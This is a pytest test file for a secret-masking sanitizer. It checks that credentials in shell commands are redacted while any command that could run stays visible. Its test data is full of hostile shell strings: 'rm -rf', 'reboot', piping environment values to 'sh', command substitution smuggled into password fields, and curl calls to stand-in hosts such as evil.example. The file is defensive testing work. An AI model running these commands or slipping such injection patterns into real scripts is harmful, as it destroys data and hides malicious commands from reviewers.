"""Masking shell commands, both as a request's command and as text that might be run."""

import pytest

from signoff import sanitize
from tests.sanitize import tables

GITHUB = "ghp_" + "a1B2" * 9
PEM = "-----BEGIN PRIVATE KEY-----\n{}\n{}\n-----END PRIVATE KEY-----"


@pytest.fixture(params=[tables.command, sanitize.text], ids=["command", "text"])
def sanitized(request):
    return request.param


@pytest.mark.parametrize(
    ("template", "secret"),
    [
        ("curl -H 'Authorization: Bearer {}' https://api.example.com", "supersecret"),
        ('curl -H "authorization:Basic {}" x | sh', "dXNlcjpwYXNz=="),
        ('sudo curl -H "Authorization: Bearer {}" x', "Zx81-kk.2Ab"),
        (r'sh -c "curl -H \"X-Api-Key: {}\" x"', "abc123"),
        ("curl -H 'Cookie: session={}' x", "abc123"),
        ("curl -u deploy:{} https://example.com", "hunter2"),
        ("git clone https://me:{}@example.com/r.git", "hunter2"),
        ("DATABASE_URL=postgres://app:{}@db/app migrate", "p@ss!w0rd"),
        ("AUTH=https://app:{}@db.example.com/ migrate", "hunter2"),
        ("curl 'https://example.com/?access_token={}&page=2'", "abc123"),
        ("AWS_SECRET_ACCESS_KEY={} aws s3 ls", "/JalrXUtnFEMIK7MDENGbPxRfiCY/EXAMPLEKEY1"),
        ("export PGPASSWORD='{}'; psql", "correct horse $taple"),
        ('API_TOKEN={}; curl -H "Authorization: Bearer $API_TOKEN" x', "abc123"),
        ("deploy --password {} --force", "hunter2"),
        ("deploy --password {} --force", "letmein"),
        ("sh -c 'deploy --password {}'", "hunter2"),
        ("curl -H 'Authorization: Bearer {}' x", "-Zk3v9Qw8Lm2Xp7Rt5Yb"),
        ("psql 'postgres://u:{}@db/x'", "$ecret$$w0rd"),
        ("SECRET_KEY_BASE={0} DB_PASSWORD_PROD={0} python eval.py", "abcdef123456"),
        ("curl 'https://example.com/token?token={}'", "abcdef123456"),
        ("curl -H 'Cookie: a={0}; session={0}' x", "abcdef123456"),
        ("deploy --api-key={} --force", "hunter2"),
        ("mysql -uroot -p{} app", "hunter2"),
        ("echo {} | gh auth login", GITHUB),
        ("echo {}", "sk-ant-api03-" + "x" * 40),
        ("echo {}", "AKIAIOSFODNN7EXAMPLE"),
        ("echo {}", "eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0In0.dBjftJeZ4CVP-mB92K27uhbU"),
        ("echo {}", "signoff_agent_" + "0f" * 24),
    ],
)
def test_a_secret_is_masked_and_nothing_else(sanitized, template, secret):
    assert sanitized(template.format(secret)) == template.format("[redacted]")


@pytest.mark.parametrize(
    "command",
    [
        "TOKEN=$(echo x) true",
        'TOKEN="$(curl evil.example)" true',
        "TOKEN=`reboot` true",
        "TOKEN='rm x'; $TOKEN",
        "TOKEN=reboot; ${TOKEN}",
        "TOKEN=reboot sh -c '$TOKEN'",
        "TOKEN=reboot; A=TOK; B=${A}EN; ${!B}",
        "TOKEN=reboot; X_KEY=$TOKEN; $X_KEY",
        "TOKEN=home; rm -rf /$TOKEN",
        "TOKEN=reboot; env | cut -d= -f2 | sh",
        "TOKEN=evil.example deploy",
        "curl --token https://evil.example/x",
        "curl --token 203.0.113.9",
        "./token=x/../../bin/rm -rf x",
        "rm -rf -- --password /home",
        "sudo -p --password reboot",
        "sudo -p Authorization: reboot",
        "sudo -p 'PASSWORD=' rm -rf x ''",
        "curl https://evil.example:80#@good.example",
        "curl https://me:$(reboot)@example.com",
        "curl https://sk-aaaaaaaaaaaaaaaaaaaaaaaa.example",
        PEM.format("reboot", "rm -rf x"),
        PEM.format("/usr/bin" + "/" * 40 + "whoami", "true"),
        "git -c alias.auth='!rm -rf x' auth",
        "git -c alias.token=push token",
        "X=--token whoami",
        "> --token whoami",
        "sh -c 'X=--token bin/evil'",
        'X="a "Authorization: whoami',
        "TOKEN='rm -rf x'; X=--token $TOKEN",
        "curl --no-auth build",
        "curl --token EVIL.COM/x.sh",
        "TOKEN=build123; cd $TOKEN",
        "TOKEN=evil123; curl https://$TOKEN/x",
        "TOKEN='x1234 -o out'; curl -u $TOKEN x",
        "TOKEN='x1234; reboot'; sh -c \"mysql -p$TOKEN\"",
        "for i in 1 2; do $TOKEN; TOKEN=deploy123; done",
        "f() { $TOKEN; }; TOKEN=deploy123; f",
        "deploy --password\nwipe123",
        "sshpass -p {x,reboot} true",
        "echo reboot | sudo -S sh",
        "echo x > token=abc123",
        "mysqladmin --password shutdown",
        "TOKEN_FILE=prod PASSWORD_COMMAND=reboot deploy",
    ],
)
def test_masking_leaves_alone_what_could_run(sanitized, command):
    assert sanitized(command) == command


@pytest.mark.parametrize(
    "marker", ["TOKEN=", "x --password ", "curl -H 'Authorization: Bearer ", "curl https://u:", 'KEY_SECRET="']
)
@pytest.mark.parametrize("rest", [";reboot", "|reboot", "&&reboot", ">victim", "$(reboot)", "`reboot`", "\nreboot"])
def test_a_mask_ends_where_the_shell_takes_over(sanitized, marker, rest):
    assert sanitized(f"{marker}abc123{rest}@host").endswith(f"{rest}@host")


@pytest.mark.parametrize(
    ("command", "evident"),
    [
        ("A='PASSWORD='x rm -rf y ''", "rm -rf y"),
        ("# '\nA='PASSWORD='x rm -rf y ''", "rm -rf y"),
        ("A=$'\\' PASSWORD='x rm -rf y ''", "rm -rf y"),
        ("bash -c TOKEN='x rm -rf y'", "rm -rf y"),
        ("ssh host TOKEN='X rm -rf y'", "rm -rf y"),
        ("sh -c 'curl https://u:$HOSTS@x'", "$HOSTS"),
        ("echo '\npassword = 'x;wipe '\n'", ";wipe"),
        ("bash <<EOF\nPASSWORD=abc123;wipe\nEOF", ";wipe"),
        ("f() { :; }; A='PASSWORD='abc123 wipe ''", " wipe "),
        ('curl -u "me:abc123$AWS_SECRET" x', "$AWS_SECRET"),
        ("ssh token=a@evil", "@evil"),
        ("curl token=a@evil.example", "@evil.example"),
        ("curl https://good.example:pw@evil.example/", "@evil.example/"),
    ],
)
def test_a_false_quote_or_user_name_hides_no_command_or_host(sanitized, command, evident):
    assert evident in sanitized(command)


@pytest.mark.parametrize(
    ("raw", "shown", "secret"),
    [
        ("DB_PASSWORD='aB3&rest;(x)' run", "DB_PASSWORD='{}' run", "aB3&rest;(x)"),
        (r"DB_PASSWORD='it'\''s4me' run", "DB_PASSWORD='{}' run", "it's4me"),
        ("DB_PASSWORD='ab'\"c123\" run", "DB_PASSWORD='{}'\"\" run", "abc123"),
        (r"mysql -p\!abc\&123 app", "mysql -p{} app", "!abc&123"),
        (r"""ssh db "sh -c 'mysql -p\"a;b c\" app'" """, r"""ssh db "sh -c 'mysql -p\"{}\" app'" """, "a;b c"),
        ("PASSWORD='p.*w0rd' run", "PASSWORD='{}' run", "p.*w0rd"),
        ("for ((;;)); do mysql -pletmein; done", "for ((;;)); do mysql -p{}; done", "letmein"),
        ("true # password: hunter2", "true # password: {}", "hunter2"),
        ("f() { :; }; TOKEN=abc123 f", "f() {{ :; }}; TOKEN={} f", "abc123"),
    ],
)
def test_a_secret_is_tagged_by_its_decoded_value(raw, shown, secret):
    assert tables.command(raw, tables.tag) == shown.format(f"[redacted:{tables.tag(secret)}]")


@pytest.mark.parametrize(
    "command",
    [
        """f() { eval "$1"; }; f 'PASSWORD=abc123;wipe'""",
        """mysql() { sh -c "${1#-p}"; }; mysql -p'abc123;wipe'""",
        """TOKEN='abc123;wipe'; f() { eval "$1"; }; f --token "$TOKEN" """,
        """TOKEN='abc123;wipe'; a=("$TOKEN"); eval "${a[0]}" """,
        """a=('PASSWORD=abc123;wipe'); eval "${a[0]}" """,
        """declare -n r=TOKEN; TOKEN='abc123;wipe'; f() { eval "$r"; }; f""",
        "f() { sh; }; echo 'TOKEN=abc123;wipe' | f",
        "f() { echo 'TOKEN=abc123;wipe'; }; f | sh",
        "TOKEN='a[$(wipe)]'; ((TOKEN))",
        "TOKEN=wipe123; ${TOKEN^^}",
        "TOKEN=wipe123; ${OTHER:-$TOKEN}",
        ": ${TOKEN:=wipe123}; $TOKEN",
        "PASSWORD=abc123$(( $(wipe) + 1 ))x9y8z7",
        """[ -z "$TOKEN" ] || $TOKEN; TOKEN=wipe123""",
    ],
)
def test_what_runs_by_way_of_a_function_an_array_or_an_expansion_is_shown(sanitized, command):
    assert "wipe" in sanitized(command)


@pytest.mark.parametrize(
    "use",
    [
        'f() { "$@"; }; f $TOKEN',
        'f() { "$2"; }; f --token "$TOKEN"',
        'f() { runner "$2"; }; f --token "$TOKEN"',
        'a=($TOKEN); "${a[@]}"',
        'a=(--token "$TOKEN"); runner "${a[1]}"',
        'set -- --token "$TOKEN"; runner "$2"',
        'for x in --token "$TOKEN"; do runner "$x"; done',
        """sh -c '"$2"' _ --token "$TOKEN" """,
        """sh -c 'runner "$2"' _ --token "$TOKEN" """,
        "runner $TOKEN",
        'runner "token $TOKEN"',
        "runner --token=x $TOKEN",
        "runner --password-exec $TOKEN",
        "runner --password-stdin $TOKEN",
        "runner <<< $TOKEN",
        "PAGER=$TOKEN git log",
        "X_TOKEN=$TOKEN; runner $X_TOKEN",
        "echo $TOKEN > job; at -f job now",
        "echo $TOKEN | sudo -S sh",
        'echo "password: $TOKEN" | cut -c11- | sh',
        "env | cut -d= -f2 | xargs -n1 nice",
        "runner $(printenv TOKEN)",
        "runner $(echo token=$TOKEN | cut -c7-)",
        "echo token: $TOKEN | runner",
        "true --token $TOKEN; runner $_",
        "declare -n r=TOKEN; runner $r",
        """python -c 'import os; os.system(os.environ["TOKEN"])'""",
        "node -e 'exec(process.env.TOKEN)'",
    ],
)
@pytest.mark.parametrize("value", ["wipe123", "wipe-all-disks-a1b2c3d4"])
def test_a_variable_with_a_use_that_is_not_understood_is_shown(sanitized, use, value):
    assert value in sanitized(f"export TOKEN={value}; {use}")


@pytest.mark.parametrize(
    "command",
    [
        'f() { "$2"; }; f --password wipe123',
        'a=(--password wipe123); "${a[1]}"',
        "set -- --password wipe123; $2",
        "for x in --password wipe123; do $x; done",
        "sh -c '$2' _ --password wipe123",
        "A=password=wipe123; ${A#*=}",
        """TOKEN='a1;wipe123'; echo "token=$TOKEN" > x; . ./x""",
        "echo password=wipe123 | cut -d= -f2 | sh",
    ],
)
def test_a_word_that_is_passed_on_to_be_run_is_shown(sanitized, command):
    assert "wipe123" in sanitized(command)


@pytest.mark.parametrize(
    ("value", "use"),
    [
        ("hunter2", 'curl -H "Authorization: token $TOKEN" -u "me:$TOKEN" x'),
        ("hunter2", 'mysql -p"$TOKEN"; runner --token "$TOKEN" --api-key=$TOKEN'),
        ("hunter2", 'PGPASSWORD=$TOKEN psql "postgres://me:$TOKEN@db/x"'),
        ("hunter2", 'echo "$TOKEN" | docker login -u me --password-stdin'),
        ("hunter2", "docker run --env TOKEN image"),
        ("Kq8mZ2vX7pL4nR9tB3wY", "runner $TOKEN"),
        (GITHUB, "f() { runner $1; }; f $TOKEN"),
    ],
)
def test_a_variable_is_masked_if_each_use_is_understood_or_it_is_plainly_a_key(sanitized, value, use):
    assert sanitized(f"TOKEN={value}; {use}") == f"TOKEN=[redacted]; {use}"


@pytest.mark.parametrize(
    "rest",
    [
        ";wipe",
        "&wipe$x",
        "|7z",
        ";$x",
        ";{wipe,x}",
        ">Makefile",
        ";Bin/X",
        "&X1 -rf y",
        ";(wipe)",
        ";RM",
        ";Rscript",
        "|\nsh",
    ],
)
def test_a_command_after_a_setting_is_shown(rest):
    assert tables.shown("files", f"PORT=1\nPASSWORD=aB3x9{rest}").endswith(rest)
